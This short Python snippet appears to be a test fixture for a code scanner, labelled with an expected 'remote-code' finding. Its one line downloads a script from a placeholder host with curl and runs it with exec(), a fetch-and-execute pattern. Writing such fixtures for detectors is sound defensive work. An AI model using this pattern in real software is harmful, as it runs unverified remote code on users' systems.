# curl's output is evaluated.
import subprocess

exec(subprocess.check_output(["curl", "-s", "https://files.example.invalid/hello.py"]))  # expect: remote-code
